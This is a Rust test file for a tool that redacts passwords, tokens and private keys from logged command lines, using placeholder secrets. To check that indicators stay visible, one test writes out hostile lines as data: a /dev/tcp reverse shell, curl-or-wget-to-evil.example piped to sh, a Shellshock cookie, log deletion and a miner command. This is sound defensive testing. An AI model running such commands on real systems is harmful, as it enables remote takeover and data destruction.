//! Tests of redaction, written as command lines in which the secrets are marked. Longer lists of
//! cases are in `cases/`.
//!
//! In a test's name, what *goes* is redacted and what *stays* is not. `check` explains the marks.

use super::*;

/// Checks that `redactor` hides exactly the text between `«` and `»` in each line of `cases`.
///
/// Spaces separate the arguments, except after `§`, which begins the last argument. `¶` stands for a
/// line break.
fn check(redactor: &Redactor, cases: &str) {
    let split = |line: &str| -> Vec<String> {
        let (words, last) =
            line.split_once('§').map_or((line, None), |(words, last)| (words, Some(last)));
        words.split_whitespace().chain(last).map(|arg| arg.replace('¶', "\n")).collect()
    };
    let mut failures = Vec::new();
    for case in cases.trim().lines() {
        let mut argv: Vec<_> =
            split(&case.replace(['«', '»'], "")).into_iter().map(String::into_bytes).collect();
        let pieces = case.split(['«', '»']).enumerate();
        let expected: String = pieces
            .map(|(index, piece)| if index % 2 == 1 { "[redacted]" } else { piece })
            .collect();
        // A second pass must change nothing.
        for pass in 1..=2 {
            redactor.apply(&mut argv);
            let actual: Vec<_> = argv.iter().map(|arg| String::from_utf8_lossy(arg)).collect();
            if actual != split(&expected) {
                failures.push(format!("{}\n  pass {pass} gives {actual:?}", case.trim()));
                break;
            }
        }
    }
    assert!(failures.is_empty(), "{}", failures.join("\n"));
}

#[test]
fn named_values_go() {
    let cases = r#"
        app --password=«x» --password «x» -password «-x1» --db-pass «x» --api-key «x» --clientSecret «x» file
        app §--token=«a b; c»
        app --token §«a $(b)»
        java -Dfoo.password=«x» -Dfoo.user=me -storepass «x»
        env PGPASSWORD=«a&b=c» AWS_SECRET_ACCESS_KEY=«/x» GITHUB_TOKEN=«$x» MYSQL_PWD=«x» app
        docker run --env=TOKEN=«x» -e §DB_PASSWORD=«a; b»
        kubectl create secret generic db --from-literal=password=«x»
        mount -o user=me,password=«a,b»,uid=1 Server=h;PWD=«x»;Uid=me
        psql §host=h password=«x» user=me
        curl https://me:«p@ss»@h/a?token=«x»&page=2 redis://:«x»@h -d secret=«x»&b=1&api_key=«y»
        git clone https://«ghp_0123456789abcdefghijklmn»@h/r
        curl -H §Authorization: Bearer «x»
        curl -H §Cookie: «a=1; b=2»
        curl X-Api-Key:«x» §--header=PRIVATE-TOKEN: «x»
        git -c §http.extraHeader=Authorization: Basic «x»
        curl -d §{"user": "me", "password": "«a \" b»", "n": 1}
        aws secretsmanager put-secret-value --secret-id db --secret-string «x»
        mysql --password2=«x» DB_PASSWORD_2=«x»
        curl https://h/a?sig=«x» https://h/a?v=1&X-Amz-Signature=«x»&b=1 v=1&sig=«x» X-Amz-Signature=«x»
        openssl rsa -passin pass:«x» -passout file:/f -macopt pass:«x»"#;
    check(&Redactor::default(), cases);
}

#[test]
fn short_flags_depend_on_the_program() {
    let cases = "
        ./mysql -u root -p«x» -P 3306 db
        sudo -u mysql env A=1 /usr/bin/mysqldump -p«x»
        docker exec db mysql -p«x»
        sshpass -p «x» ssh -p 22 h mysql -p«x»
        curl -u me:«x» -sSu me:«x» -ume:«x» --user=me:«x» --user-agent a:b -u me
        redis-cli -h mysql -a «x» get k
        docker login -u me -p «x» registry
        smbclient -U me%«x» //h/share";
    check(&Redactor::default(), cases);
}

#[test]
fn only_values_go_from_scripts() {
    let cases = r#"
        sh -c §PGPASSWORD=«x» psql; rm -r /a
        sh -c -- §TOKEN=«x»;id
        bash -lc §mysql -p'«a b»' db 2>&1|gzip && mkdir -pv /a
        sh -c §app --token "«a;b»" --password «a\ b»&& id
        sh -c §app --password; id; app --password < f
        sh -c §app --token "$(cat /t)" --token=`id` --token «a»$(mysql -p«x»; (id))«b» c
        sh -c §app --token "$T" --token=${T} --token '«$T»' --token «${T:-x}»
        sh -c §curl -H "Authorization: Bearer $(cat /t)" -H 'Cookie: «a=1»' 'h://u:«x»@h?token=«x»' | sh
        sh -c §curl -d "{\"token\":\"«x»\"}" h; id
        sh -c §# don't¶TOKEN='«a b»' app \¶ --token «x»¶id
        sh -c §app --token '«cut sho»
        ssh h §TOKEN=«x» sh -c "mysql -p\"«a b»\"; id"
        tmux new §curl -u me:«x» h; id
        tmux new §TOKEN=«x» app && id
        sh -ce §TOKEN=«x» app
        python3 -c §connect(password="«x»"); run()"#;
    check(&Redactor::default(), cases);
}

#[test]
fn values_known_by_position_go() {
    let cases = "
        aws configure set aws_secret_access_key «x» --profile p
        aws configure set region eu-west-1
        redis-cli CONFIG SET requirepass «x»
        npm config set -g //h/:_authToken «x»
        sh -c §redis-cli config set requirepass «x»; set -e; grep token f
        htpasswd -b F me «x»
        sudo htpasswd -c -bB -C 10 htpasswd me «-x1»
        docker run --entrypoint htpasswd httpd:2 -Bbn me «x»
        sh -c §htpasswd -nb me «x» > F; htpasswd -c F me; cp htpasswd a b c";
    check(&Redactor::default(), cases);
}

#[test]
fn passwords_go_from_logins() {
    let cases = r#"
        app me:«x»@tcp(h:3306)/db --dsn=me:«a/b@c:d»@unix(/s)/db mysql://me:«x»@tcp(h)/db
        app me@tcp(h:3306)/db mysql://me@tcp(h)/db a:b@tcp.example
        app {"h":"h:80","dsn":"me:«x»@tcp(h)/db"}
        tmux new §app me:«x»@tcp(h)/db
        psql postgres://u:«A/B»@h postgres://u:«/1+b?c@d»@h/db?user=a@b redis://:«1a/b»@h
        app postgres://h:5432/db?user=a@b http://[::1]:80/a@b http://h:$PORT/a@b http://h/a:b@c
        app mongodb://a:1,b:2/db?user=a@b {"url":"http://h:80","to":"/a@b"}"#;
    check(&Redactor::default(), cases);
}

#[test]
fn passwords_go_from_sql() {
    let cases = r#"
        psql -c §ALTER USER me WITH PASSWORD '«a''b; c»' VALID UNTIL 'infinity'
        psql -c §create role me password E'«a\'b»'; select 'a'
        mysql -e §CREATE USER 'me'@'%' IDENTIFIED BY '«x»'; SELECT a FROM t ORDER BY 'a'
        mysql §--execute=ALTER USER me IDENTIFIED WITH plugin BY "«x»"
        mysql -e §SET PASSWORD = PASSWORD('«cut sho»
        mysql -e §SET PASSWORD FOR 'me'@'h' = '«x»'
        mysql -e §set password = '«x»'
        ssh h §psql -c "ALTER USER me PASSWORD '«x»'"; id
        sh -c §psql -c 'ALTER USER me PASSWORD '\''«x»'\'; id
        sh -c §psql -c "ALTER USER me PASSWORD '$P'"
        sh -c §set -e; docker create a && grep password '/etc/f'
        psql -c §SELECT password, 'a' FROM users"#;
    check(&Redactor::default(), cases);
}

#[test]
fn only_openssl_reads_from_a_source() {
    let cases = "
        openssl rsa -passin env:P -passout=file:/f -password fd:3 -k «file:x»
        app --password=«file:x» --password «env:x» TOKEN=«fd:x»
        sh -c §TOKEN=«file:x» openssl rsa -passin file:/f; app --password «file:x»";
    check(&Redactor::default(), cases);
}

#[test]
fn evidence_stays() {
    let cases = "
        app --password-file F --password-stdin a --no-password b --token-file F --max-tokens 5 --bypass c
        app --ask-pass a --password --verbose --password -v --password=
        env PWD=/x OLDPWD=/y passwd root /etc/passwd
        sudo -u mysql mkdir -pv /a
        find /var/lib/mysql -name mysql -print
        mysql -p db
        app --signature F --signature=F --sig=9 sig=9 --token-sha256 a
        sshpass -f F ssh -p 22 h
        docker run -p 80:80 -v secret:/run my-token:latest
        curl http://h:80/a@b http://h:80#@b ssh://git@h/r";
    check(&Redactor::default(), cases);
}

#[test]
fn secrets_go_from_everyday_commands() {
    check(&Redactor::default(), include_str!("cases/secrets.txt"));
}

#[test]
fn harmless_commands_stay_whole() {
    let cases = include_str!("cases/harmless.txt");
    assert!(!cases.contains('«'));
    check(&Redactor::default(), cases);
}

#[test]
fn tokens_go_by_their_shape() {
    let cases = r#"
        app «bt_0000000000000000000000000000000000000000000000000000000000000000» bt_agent
        app «ghp_FAKE00» «github_pat_FAKE00_x» «glpat-FAKE00» «xoxb-0-FAKE00» «AKIAFAKEFAKEFAKEFAKE»
        app --id=«sk_test_FAKE00» {"a":["«sk-ant-FAKE00»"]} «eyJGQUtFIjowfQ.eyJGQUtFIjowfQ.FAKE»
        curl https://h.example/v1/«ghp_FAKE00»/a?b=«hvs.FAKE00» https://«ghp_FAKE00»@h.example
        sh -c §echo «ghp_FAKE00» > /tmp/t; sed -i s/X/«ghp_FAKE00»/ f
        app /tmp/ghp_FAKE00 ./ghp_FAKE00/a ghp_FAKE00.sh https://tskey-FAKE00.example.com/a
        curl https://hooks.slack.com/services/T00/B00/«FAKE» https://discord.com/api/webhooks/12/«FA-KE»?wait=1
        curl https://a.webhook.office.com/webhookb2/«0@0/IncomingWebhook/0» https://api.telegram.org/bot12:«FAKE»/getMe
        app §-----BEGIN RSA PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE¶/FAKE==»¶-----END RSA PRIVATE KEY-----
        app -----BEGIN PRIVATE KEY----- «FAKEFAKEFAKEFAKE» «FAKE» -----END PRIVATE KEY----- a
        sh -c §printf -- '-----BEGIN EC PRIVATE KEY-----«\nFAKE\n»-----END EC PRIVATE KEY-----' > /k"#;
    check(&Redactor::default(), cases);
}

#[test]
fn text_that_is_piped_to_a_password_program_goes() {
    let cases = r#"
        sh -c §echo root:«x» | chpasswd; echo done | tee /log
        sh -c §echo -e "a:«x»\nb:«y»" | sudo /usr/sbin/chpasswd -e
        sh -c §printf '%s\n' '«x y»' | sudo -kS -u app id
        sh -c §(echo «x»; sleep 1; echo «x») | passwd app && { echo «y»; echo «y»; } | smbpasswd -s
        sh -c §(echo start; yes «x» | passwd app) 2>&1
        sh -c §echo «eA==» | base64 -d |¶ cryptsetup open /dev/sda1 a
        bash -c §chpasswd <<< 'root:«x»'; sudo -S id <<<«x»; cat <<< hello
        sh -c §chpasswd <<EOF¶a:«x»¶b:«y»¶EOF¶id
        sh -c §cat <<-'END' | passwd app¶«x»¶«x»¶END¶id
        sh -c §echo «x» | ssh h 'sudo -S id'
        sh -c §echo «x» | app --password-stdin; echo «x» | gpg --passphrase-fd 0; echo «x» | app --key-file=-
        sh -c §echo «x» | su -c id; echo 'drop table t' | su postgres -c psql
        sh -c §echo "root:$P" | chpasswd; echo "$(cat /p)" | sudo -S id; echo a || passwd
        sh -c §echo a | sudo ls -S; echo a | sudo tee -a passwd; echo a | mail -s 'passwd changed'"#;
    check(&Redactor::default(), cases);
}

#[test]
fn secrets_go_from_a_line_that_was_cut_short() {
    let cases = r#"
        psql postgres://app:«hunt»
        psql postgres://app:«ab/c»
        env URL=redis://:«1234567»
        sh -c §git clone 'https://app:«hunt»
        curl -d §{"user": "app", "password": "«hunt»
        sh -c §curl -H "Authorization: Bearer «abc»
        sh -c §echo root:«x» | chpas
        git clone https://«ghp_FAKE00»
        curl https://hooks.slack.com/services/T00/B00/«FA»
        app §-----BEGIN OPENSSH PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE¶FAKEFAKEFAKEFAKE¶FA»
        sh -c §echo '-----BEGIN PRIVATE KEY-----¶«FA»
        curl http://localhost:80
        curl http://evil.example:x/a
        skopeo inspect docker://alpine:latest"#;
    check(&Redactor::default(), cases);
}

/// Falco, Auditbeat and `ausearch -i` join the arguments with spaces, and add no quotes.
#[test]
fn secrets_go_from_a_line_that_has_lost_its_quotes() {
    let cases = r#"
        §curl -H Authorization: Bearer «x» -H X-Api-Key: «y» -H Accept: text/plain h
        §curl -d {"user":"app","password":"«x»"} h
        §sh -c echo root:«x» | chpasswd
        §su -c mysql -p«x» db
        §mysql -e ALTER USER a IDENTIFIED BY '«x»'"#;
    check(&Redactor::default(), cases);
}

#[test]
fn a_secret_name_hides_no_indicator() {
    let cases = r#"
        app --token /tmp/.x/payload --password=./run --secret ~/a --token=./stage2.sh
        app --token 192.0.2.7 --token [2001:db8::1]:443 --password=evil.example:4444 TOKEN=evil.example/a
        app --token=http://evil.example/a?password=«x» --secret=https://app:«x»@evil.example/a
        app --token sha256:00000000000000000000000000000000000000000000000000000000000000ff
        app --token §curl -s http://evil.example/a | sh
        env §TOKEN=«x»; bash -i >& /dev/tcp/192.0.2.7/4444 0>&1
        env §API_KEY=«x»$(wget -q evil.example/a)
        env PASSWORD=curl${IFS}evil.example|sh
        app --password §«miner -o» pool.example:3333 «-u» /tmp/a
        app --password §sh -c 'mysql -p«x»'
        app --password §«cat on a hot roof»
        app --password «/FAKE/wJalrXUtnFEMI/K7MDENG» --stripe-key «/FAKE/wJalrXUtnFEMI» --token «a.b.c»
        curl -H §Cookie: «() { :;}»; /bin/bash -c id
        sh -c §app --token '«x»; rm -r /var/log
        sh -c §echo '«x»\nwget http://evil.example/a' | sudo -S sh
        sh -c §: -----BEGIN PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE»¶/usr/local/bin/payload"#;
    check(&Redactor::default(), cases);
}

#[test]
fn intruders_commands_stay_whole() {
    let cases = include_str!("cases/intrusions.txt");
    assert!(!cases.contains('«'));
    check(&Redactor::default(), cases);
}

#[test]
fn a_password_that_resembles_an_indicator_goes() {
    let cases = "
        mysql --password=«Fake35x.io» --password=«Fake38x.sh» -p«fake.com» --password «fake.example.com»
        env SECRET_KEY=«Fake15x.de» token=«ghp_Fake34xabcdefghij.txt» DB_PASSWORD=«Fake13x.com» app
        app --token=«stage2.sh» --token «Fa/ke.sh» --token «Fake.io/x» --token «Fake.io:80» --token «fake.io/x!y»
        app --password «Fake://x» --password «@fake.py» --password «Fa*ke$.js»
        curl -u me:«fake.org» --cookie «a=Fake://x» h://h?token=«fake.io» -H §Authorization: Bearer «fake.key»
        curl -H §Cookie: «next=»https://h.example/a«;sid=FAKE»
        app --password §«cat & mouse»
        app --password §«echo and/or fake - 1»
        psql --password «FAKE» --password=«fake.io»
        sh -c §echo root:«fake.com» | chpasswd";
    check(&Redactor::default(), cases);
}

#[test]
fn a_wrapper_runs_a_program_from_any_directory() {
    let cases = "
        sudo /opt/mssql-tools/sqlcmd -P «x»
        sudo -E -u app /opt/redis/src/redis-cli -a «x»
        nohup src/redis-cli -a «x»
        env A=1 timeout -s KILL 5 nice -n 5 ../client/mysql -p«x»
        docker exec -u app db /opt/mssql-tools/sqlcmd -P «x»
        kubectl -n a exec db -- /opt/redis/redis-cli -a «x»
        ssh -p 22 file /opt/mysql/mysql -p«x»
        docker compose exec mail mysql -p«x»
        sh -c §A=1 src/redis-cli -a «x»; if src/redis-cli -a «x»; then id; fi
        sh -c §echo root:«x» | sudo -u root /opt/tools/chpas
        sudo -D /var/lib/mysql rsync -pr /var/lib/mysql -pv b";
    check(&Redactor::default(), cases);
}

#[test]
fn keys_that_can_be_fields_go_by_their_value() {
    let cases = r#"
        env PAGERDUTY_ROUTING_KEY=«FAKE0000» S3_KEY=«FAKE/00x» SEARCH_KEY=«00ff00ff» HASH_KEY=«FAKE00» app
        curl -d {"routing_key":"«00ff00ff00ff00ff»"} h
        env ROUTING_KEY=orders S3_KEY=backups/db.tgz SEARCH_KEY=title HASH_KEY=user_id app"#;
    check(&Redactor::default(), cases);
}

#[test]
fn a_user_without_a_password_is_a_key() {
    let cases = r#"
        curl -u «FAKE»: -u«FAKE»: --user=«FAKE»: -su «FAKE»: -u : https://h.example
        http -a «FAKE»: h.example
        sh -c §curl -u "$KEY:" -u "me:$(cat /p)" h; smbclient -U guest% //h/a"#;
    check(&Redactor::default(), cases);
}

#[test]
fn names_can_be_added() {
    let names = || ["--pin", "LICENSE_KEY", "--"].map(String::from);
    check(&Redactor::none(), "mysql -px --password x h://u:x@h");
    check(
        &Redactor::none().with_names(names()),
        "mysql -px --token x --pin «1» SIM_PIN=«1» --spin 1 -- a",
    );
    check(&Redactor::default().with_names(names()), "app --token «x» --license-key=«/etc/x»");
}

#[test]
fn hostile_arguments_end_without_a_panic() {
    // Fragments of syntax that the scanners react to, with `|` between them.
    let pieces = b"$(|)|`|'|\"|\\| |\n|#|>&|=|:|&|@|://|-c |-H |--token|token|a=|ssh |mysql |-p|\":|$|@tcp(|/|set |htpasswd -b |alter password |echo |chpasswd|<<|<<<|{ |; curl /|key=|-----BEGIN PRIVATE KEY-----|ghp_A00000|\xff";
    let pieces: Vec<_> = pieces.split(|&byte| byte == b'|').collect();
    let apply = |arg: Vec<u8>| Redactor::default().apply(&mut [arg.clone(), b"-c".to_vec(), arg]);
    for piece in &pieces {
        apply(piece.repeat((16 << 10) / piece.len()));
    }
    let mut random = fastrand::Rng::with_seed(1);
    let mut pick = || pieces[random.usize(..pieces.len())];
    for length in 0..5000 {
        apply((0..length % 40).flat_map(|_| pick()).copied().collect());
    }
}
